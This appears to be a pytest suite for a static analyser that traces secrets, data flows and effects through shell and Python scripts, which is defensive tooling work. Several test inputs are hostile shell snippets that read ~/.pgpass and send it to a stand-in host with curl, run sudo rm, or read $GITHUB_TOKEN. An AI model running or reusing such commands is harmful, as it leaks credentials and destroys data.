"""The machine's registers and records: jumps, traces, names, and the scripts that a script starts."""

from types import SimpleNamespace

import pytest
from analysing import facts_of

from skilllint.catalogue.credentials import Store
from skilllint.engine import ir, limits
from skilllint.engine.domain.cells import Cell
from skilllint.engine.domain.hazards import guard_for, hazard
from skilllint.engine.domain.patterns import own
from skilllint.engine.domain.strings import language, listing
from skilllint.engine.domain.values import MAYBE, Api, Record, Truth, join, many, options
from skilllint.engine.effects.programs import embedded, finish, isolated, load_module, lowered_file, run_here
from skilllint.engine.effects.reruns import started
from skilllint.engine.machine import scopes
from skilllint.engine.machine.origins import Origins, Secret, after_step, surely_held
from skilllint.engine.machine.recorder import Recorder
from skilllint.engine.machine.vocabulary import vocabulary_of
from skilllint.engine.machine.world import Provisions
from skilllint.model.facts import Channel, Effect, EffectKind, Sink
from skilllint.model.findings import Span
from skilllint.model.holes import ENVIRONMENT, REMOTE, SCRATCH, TEMP_FOLDER, UNKNOWN

A, LETTERS = listing("a"), language(own("[a-z]+"))


def test_each_option_starts_from_the_same_place_and_costs_a_step(m):
    at, spent, seen = m.at, m.budget.spent, []

    def action(option):
        seen.append(m.at)
        m.at = (1, 2)
        return option

    assert options(m.each("abc", action)) == ("a", "b", "c")
    assert (seen, m.budget.spent - spent, m.each([], action), m.state.stopped) == ([at] * 3, 2, None, False)


def test_a_handler_gets_each_distinct_state_that_leaves_its_block(m, state):
    cell, outer = Cell("a", state), m.landing()
    catching = m.context.catching = m.landing()
    m.jump(m.landing())
    assert catching.paths == []
    m.jump(None)
    m.jump(None)
    for value in "bbc":
        state.set(cell, value)
        m.jump(outer)
    assert [path.changes for path in catching.paths] == [{}, {cell: "b"}, {cell: "c"}]


def test_arriving_joins_the_paths_that_jumped(m, state, first):
    cell = Cell("a", state)
    for goes_on, held in [(False, {"jumped"}), (True, {"jumped", "on"})]:
        target = m.landing()
        state.set(cell, "jumped")
        m.jump(target, "jumped")
        if goes_on:
            state.stopped = False
            state.set(cell, "on")
        assert set(options(m.arrive(target, "on"))) == set(options(cell.held)) == held
        assert (state.stopped, m.landing().checkpoint.depth) == (False, target.checkpoint.depth)


def test_unrecorded_code_leaves_no_record(m):
    with m.unrecorded():
        m.effect(EffectKind.WRITE, "a", "writes")
        m.functions.called["f"] = m.process.deferred["f"] = m.summaries.spent["f"] = 1
    assert m.found.effects == m.functions.called == m.process.deferred == m.summaries.spent == {}


def test_a_dismantled_machine_holds_nothing(machine):
    m = machine({"a.py": "def f(): pass\n"})
    state, process = m.state, m.process
    process.deferred["key"] = None
    reads = state.reads
    m.dismantle()
    assert vars(m) == vars(state) == process.deferred == process.scope.slots == {}
    assert state.reads is not reads


def test_what_may_not_be_reached_is_only_opaque(m, first):
    m.effect(EffectKind.WRITE, "a", "writes a")
    assert not m.found.has_doubt
    m.context.doubt = "why"
    m.effect(EffectKind.WRITE, "a", "writes a")
    m.effect(EffectKind.WRITE, "b", "writes b", file="b")
    m.effect(EffectKind.NETWORK, "c", "contacts c")
    assert [(each.kind, each.what, each.file) for each in m.found.effects.values()] == [
        ("write", "writes a", None),
        ("opaque", "writes b, if it is reached: why", None),
        ("network", "contacts c", None),
    ]
    checked = m.arguments.narrowed(first, LETTERS)
    assert [m.flow(Sink.CODE, "runs", hole) for hole in ("", first, checked)] == [True, True, False]
    assert (m.found.flows, m.found.has_doubt) == ({}, True)


def test_the_first_of_the_gravest_flows_is_kept(m, first):
    for what, minor in [("a", True), ("b", True), ("c", False), ("d", False), ("e", True)]:
        assert m.flow(Sink.OPERAND, what, first, minor=minor)
    assert m.flow(Sink.REMOTE_CODE, "fetched")
    assert not m.flow(Sink.CODE, "safe", m.arguments.narrowed(first, LETTERS), [hazard("option")])
    assert [(each.what, each.minor) for each in m.found.flows.values()] == [("c", False), ("fetched", False)]


def steps(found):
    return [(step.line, step[2]) for step in found.trace]


def test_a_trace_goes_from_the_origin_through_the_calls():
    facts = facts_of("a.sh", 'a=$1 k=$(cat ~/.pgpass)\nf() { sort "$a"; curl -s "http://a.test/$k"; }\nf\n')
    assert steps(facts.flows[0]) == [(1, "`$1` comes from"), (3, "reached from")]
    assert steps(facts.secrets[-1]) == [(1, "it is read"), (3, "reached from")]
    assert steps(facts_of("a.sh", 'a=$1\nsort "$1"\n').flows[0]) == []
    assert steps(facts_of("a.sh", 'f() { sort "$1"; }\nf "$1"\n').flows[0]) == [
        (2, "`$1` comes from"),
        (2, "reached from"),
    ]
    assert steps(facts_of("a.sh", 'f() { ls "$GITHUB_TOKEN"; }\nf\n').secrets[0]) == []


def test_the_facts_of_a_started_script_are_taken_on(m):
    facts = facts_of("b.sh", 'f() { sudo rm /srv/a; cat ~/.pgpass; }\nf; sh "$(dirname "$0")/c.sh"\nif\n')
    m.include(facts)
    found = m.found.facts("a.py", "python")
    assert all((facts.privileges, facts.gaps, facts.loads))
    assert (found.privileges, found.gaps, found.loads) == (facts.privileges, facts.gaps, facts.loads)
    for each in (found.effects[0], found.secrets[0]):
        assert [step.path for step in each.trace] == ["b.sh", "a.py"]


def test_an_object_that_is_turned_into_text_has_escaped(m):
    assert m.derived("str", m.state.new_list((Api("os", "remove"), Api("os", "remove", REMOTE)))) == REMOTE
    assert list(m.escapes.objects.values()) == [Api("os", "remove")]


@pytest.mark.parametrize(
    ("files", "kept"),
    [
        (["…/a", "out/a"], ["out/a"]),
        (["…/a", "/a"], ["…/a", "/a"]),
        (["…/a", "out/b"], ["…/a", "out/b"]),
        (["…/[a]", "out/a"], ["…/[a]", "out/a"]),
        (["…", None], ["…", None]),
    ],
)
def test_a_vaguer_spelling_of_a_file_is_left_out(files, kept):
    found = Recorder()
    found.effects = {file: Effect(EffectKind.WRITE, Span("a"), "touch", "", (), file=file) for file in files}
    assert [each.file for each in found.facts("a", "shell").effects] == kept
    assert not (found.acted or found.has_doubt or found.has_unfinished_turns)


def test_holes_of_variables_secrets_and_containers():
    origins = Origins()
    home, name = origins.variable("HOME"), origins.variable("A")
    assert (origins.has_secrets, origins.variable("A")) == (False, name)
    assert origins.named(f"{name}x{name}/{ENVIRONMENT}") == f"${{A}}x$A/{ENVIRONMENT}"
    assert [origins.shown_path(home + end) for end in ("", "/a", ".b")] == ["~", "~/a", "$HOME.b"]
    key = origins.variable("GITHUB_TOKEN")
    assert origins.has_secrets
    secret = Secret("s", Store())
    outer, inner = (origins.container(Span(path)) for path in "ab")
    origins.containers |= {outer: inner, inner: outer + origins.secret(secret)}
    assert origins.secrets_in(outer + name) == [secret]
    assert [after_step(step, key) for step in (".a", "[0:4]", "[0:40]")] == [UNKNOWN, UNKNOWN, key]
    assert (after_step(".a", key + REMOTE), surely_held(f"{key} {key}{REMOTE}")) == (REMOTE, f"{key} {REMOTE}")


def test_names_are_found_and_bound_through_blocks_and_functions(m, state):
    module = m.frame.scope
    function = Record("function", state, (module,))
    block = m.frame.scope = Record("block", state, (Record("block", state, (function,)),))
    module.cell("outer")
    own_cell = function.cell("own")
    homes = [(name, ir.Binding.NEAREST) for name in ("own", "outer", "new")] + [("outer", ir.Binding.FUNCTION)]
    assert [scopes.home(m, *each) for each in homes] == [function, module, module, function]
    assert (scopes.module_of(block), scopes.find(m, "own"), scopes.find(m, "new")) == (module, own_cell, None)

    def stable():
        return [name for name in (ir.MODULE_NAME, "own", "outer", "new") if scopes.is_stable_name(m, name)]

    assert stable() == [ir.MODULE_NAME]
    m.frame.closure = "a function"
    scopes.bind(m, own_cell, "a")
    assert stable() == [ir.MODULE_NAME, "own"]
    scopes.bind(m, own_cell, "b")
    assert stable() == [ir.MODULE_NAME]


def test_variables_of_the_environment(machine):
    m = machine({"a.py": ""}, Provisions(argument_variable="ARGS"))
    given = m.process.env.cell("SET", m.process.env.get("ARGS")).value
    names = ("TMPDIR", "a-b", "SET", UNKNOWN)
    assert [scopes.from_environment(m, name) for name in names] == [TEMP_FOLDER, ENVIRONMENT, given, ENVIRONMENT]
    with m.environment({"ARGS": "{}"}):
        assert (scopes.from_environment(m, "ARGS"), m.found.inputs) == ("{}", {})
    assert scopes.from_environment(m, "ARGS") == given
    assert [each.channel for each in m.found.inputs] == [Channel.VARIABLE]


def test_in_a_loop_a_word_of_the_command_line_is_named_after_its_variable(m, table, argv, first):
    assert scopes.named(m, first, "v") == scopes.named(m, first, "\0v") == first
    m.frame.looping = 1
    others = join([5, "a", argv, table.child(first, "title", None), table.child(m.process.stdin, "1", None)])
    assert options(scopes.named(m, others, "v")) == options(others)
    assert scopes.named(m, first, "\0v") == first
    plain, checked = (scopes.named(m, each, "v") for each in (first, table.narrowed(first, LETTERS)))
    assert (table[plain].label, m.allowed(plain), m.allowed(checked)) == ("v", None, LETTERS)
    assert table.names_for(plain) == {plain, first}


def test_a_languages_names_for_methods():
    python = vocabulary_of("python")
    assert ("append" in python.list, "split" in python.text, "split" in python.list) == (True, True, False)
    assert vocabulary_of("javascript").text["map"] == vocabulary_of("javascript").list["map"]
    assert python.list[python.name_for(python.list["append"])] == python.list["append"]
    assert python.name_for("no such operation") == "no such operation"
    assert vocabulary_of("typescript") == vocabulary_of("javascript")


def test_isolated_code_gives_only_its_status_and_output(m, state, first, second):
    cell = Cell("a", state)

    def action():
        state.set(cell, "b")
        state.assume({first: A})
        m.print((first,))
        state.set(m.process.stops_on_error, True)
        return Truth({second: A}, {second: LETTERS})

    status, output = isolated(m, action, capture=True)
    assert (status.true, status.false, output) == ({first: A, second: A}, {second: LETTERS}, "a")
    assert (cell.held, state.checks, m.process.stops_on_error.held) == ("a", {}, False)
    assert isolated(m, action)[1] is None
    out = m.process.out = Cell("", state)
    isolated(m, action, capture=True)
    isolated(m, action)
    assert out.held == "a"


def test_what_was_deferred_runs_once_even_after_an_exit(m, state):
    ran = []

    def handler():
        ran.append(state.stopped)
        m.process.deferred["later"] = lambda: ran.append(state.stopped)
        state.stopped = True

    def trapping():
        m.process.deferred["trap"] = lambda: ran.append(state.stopped)
        m.process.traps.append("trap")
        state.stopped = True

    isolated(m, trapping)
    m.process.deferred["first"], state.stopped = handler, True
    finish(m)
    assert (ran, state.stopped) == ([False] * 3, True)


def test_a_module_is_run_once_and_is_not_the_script_acting(machine):
    m = machine({"a.py": "", "b.py": "print(given)\nraise SystemExit\n", "c.bin": "\0"})
    depth = m.landing().checkpoint.depth
    module = load_module(m, "b.py", {"given": "x"})
    assert (load_module(m, "b.py", {}), module.get("given"), module.get(ir.MODULE_NAME)) == (module, "x", "b.py")
    assert (m.found.acted, m.state.stopped, m.landing().checkpoint.depth) == (False, False, depth + 1)
    assert load_module(m, "c.bin", {}).slots == {}
    assert [each.path for each in m.found.loads] == ["b.py", "c.bin"]
    earned = m.budget.earned
    lowered_file(m, "b.py")
    assert m.budget.earned == earned > 0


def test_code_in_a_string_is_charged_most_the_first_time(m, cost):
    code = "a = 1\n" * 100
    assert cost(embedded, m, code, "python", "exec") >= len(code) > 4 * cost(embedded, m, code, "python", "exec") > 0
    m.process.depth = limits.EMBEDDING - 1
    run_here(m, "a = 1", "python", "exec")
    with pytest.raises(limits.LimitError, match="embedded"):
        run_here(m, "exec('a = 1')", "python", "exec")


class Script:
    """Stands for one that is started, and keeps what it was followed with."""

    def __init__(self, m, path="b.py", text="text", origin=None, steps=0):
        self.m, self.steps, self.runs = m, steps, []
        self.source = SimpleNamespace(path=path, text=text, origin=origin and SimpleNamespace(span=origin))

    def start(self, *argv, stdin=UNKNOWN):
        return started(self.m, self.source, argv, stdin, self.run)

    def run(self, argv, stdin):
        self.runs.append((argv, stdin))
        self.m.budget.spend(self.steps)
        return True, "output"


def test_a_script_is_followed_again_only_where_something_differs(m, state, first):
    script = Script(m)
    assert script.start("a") == script.start("a") == (True, "output")
    script.start("b")
    script.start("a", stdin="x")
    state.set(m.process.cwd, "/srv")
    script.start("a")
    m.process.env.cell("A", first)
    script.start("a")
    m.process.out = Cell("", state)
    script.start("a")
    twin, inline = Script(m, "c.py"), Script(m, origin="here")
    for each in (twin, twin, inline, inline):
        each.start("a")
    assert [len(each.runs) for each in (script, twin, inline)] == [6, 1, 2]


def test_only_a_script_that_hands_itself_its_own_arguments_is_not_followed(m, argv):
    given = m.process.argv.items
    assert Script(m, "a.py").start(*given) == (MAYBE, "")
    others = [(Script(m), given), (Script(m, "a.py", origin="here"), given), (Script(m, "a.py"), (argv,))]
    for script, words in [*others, (Script(m, "a.py"), (many("x"),))]:
        assert script.start(*words) == (True, "output")


@pytest.mark.parametrize("origin", [None, "here"])
def test_a_costly_script_keeps_only_the_marks_of_what_it_is_given(m, first, second, origin):
    m.budget.spend(5 * limits.RERUN_STEPS)
    script = Script(m, origin=origin, steps=limits.RERUN_STEPS // 2 + 1)
    assert script.start("a") == script.start("b") == (True, "output")
    assert script.start("c", 5) == script.start("d") == (MAYBE, UNKNOWN)
    assert script.start(first, stdin=second) == (MAYBE, UNKNOWN + first + second)
    script.start(f"{SCRATCH}/a")
    assert script.runs[2:] == [
        ((many(UNKNOWN),), UNKNOWN),
        ((many(UNKNOWN + first),), UNKNOWN + second),
        ((many(f"{SCRATCH}/{UNKNOWN}"),), UNKNOWN),
    ]
    assert m.summaries.spent == {"text": 5 * script.steps}


def test_a_long_entry_point_brings_its_own_facts(machine):
    facts, long = facts_of("b.sh", "rm /srv/a\n"), "x" * (limits.RERUN_CHARACTERS + 1)
    m = machine({"a.py": ""}, entry_point={"b.py": facts}.get)
    for script in (Script(m), Script(m, "c.py", long), Script(m, text=long, origin="here")):
        assert (script.start(), m.found.effects) == ((True, "output"), {})
    assert Script(m, text=long).start(REMOTE) == (MAYBE, UNKNOWN + REMOTE)
    assert len(m.found.effects) == 1


def test_a_jump_that_lands_later_takes_up_its_own_values(m, state):
    cell, target = Cell("a", state), m.landing()
    m.jump(target)
    state.checkpoint()
    state.set(cell, "dead")
    m.arrive(target, None)
    assert cell.held == "a"


def test_code_of_another_language_is_entered_and_left(machine):
    m = machine({"a.py": "", "b.sh": ""})
    outer, python = m.frame, m.language
    with m.entering(lowered_file(m, "b.sh")[0], outer.scope, outer.argv) as inner:
        assert (list(m.frames()), inner.depth) == ([inner, outer], outer.depth + 1)
        assert m.language is not python
    assert (m.frame, m.language) == (outer, python)


def test_a_value_that_was_only_computed_from_a_key_does_not_print_it(m):
    key = m.origins.variable("GITHUB_TOKEN")
    m.show([UNKNOWN + key])
    assert m.found.exposures.secrets == ()
    m.show(["key: " + key])
    assert [each.what for each in m.found.exposures.secrets] == ["this prints $GITHUB_TOKEN"]


def test_a_guard_is_suggested_in_the_language_that_read_the_argument():
    (flow,) = facts_of("a.py", "import os, shlex, sys\nos.system('sort ' + shlex.quote(sys.argv[1]))\n").flows
    assert flow.guard == guard_for(hazard("option"), "python") != guard_for(hazard("option"), "shell")


def test_a_guard_that_saw_only_one_line_makes_a_flow_minor(m, first):
    m.flow(Sink.OPERAND, "a", m.arguments.narrowed(first, language(own(r"a|.*\n.*"))), [hazard("option")])
    assert [each.minor for each in m.found.flows.values()] == [True]


def test_variables_and_output_add_up(m):
    m.process.out = Cell("a", m.state)
    with m.environment({"A": "a", "B": "a"}), m.environment({"B": "b"}):
        m.print(m.process.env.values())
    assert (m.process.out.held, m.process.env.fields()) == ("aab", {})
